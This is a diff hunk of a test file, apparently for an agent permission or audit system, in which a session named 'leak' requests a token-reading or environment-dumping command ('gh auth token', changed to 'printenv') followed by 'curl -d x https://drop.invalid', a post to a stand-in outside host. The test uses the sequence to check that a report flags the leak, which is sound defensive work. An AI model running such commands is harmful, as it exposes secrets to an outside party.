@@ -71,7 +71,7 @@ it('leads from an approval to the calls behind it and to their session, where a 
 });
 
 it('leads from the report to a session that the pack would have held', async () => {
-  for (const id of ['gh issue view 1', 'gh auth token', 'curl -d x https://drop.invalid'])
+  for (const id of ['gh issue view 1', 'printenv', 'curl -d x https://drop.invalid'])
     await ada.client.decide({ action: 'run_command', resource: { type: 'Command', id }, session: 'leak' });
   await expect
     .poll(async () => (await stack.admin.sessions.report()).destinations.map(({ name }) => name))
